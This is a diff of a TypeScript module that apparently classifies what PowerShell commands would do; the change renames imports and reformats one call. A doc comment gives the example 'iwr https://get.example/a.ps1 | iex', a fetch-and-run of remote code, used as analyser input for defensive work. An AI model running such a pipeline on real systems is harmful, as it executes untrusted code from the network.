@@ -1,6 +1,6 @@
 import type { Operation, ReadContext } from '../operation.ts';
-import { READERS } from './nested-readers.ts';
-import { Scope } from './scope.ts';
+import { NESTED_READERS } from './nested-readers.ts';
+import { Shell } from './scope.ts';
 
 /**
  * What a PowerShell command would do.
@@ -8,5 +8,7 @@ import { Scope } from './scope.ts';
  * @example readPowerShell('iwr https://get.example/a.ps1 | iex', context) // a fetch, then a run of remote code
  */
 export function readPowerShell(command: string, context: ReadContext): Operation[] {
-  return Scope.collect(command, context, READERS, (scope) => READERS.windows(command, scope, 'powershell'));
+  return Shell.collect(command, context, NESTED_READERS, (scope) =>
+    NESTED_READERS.windows(command, scope, 'powershell'),
+  );
 }
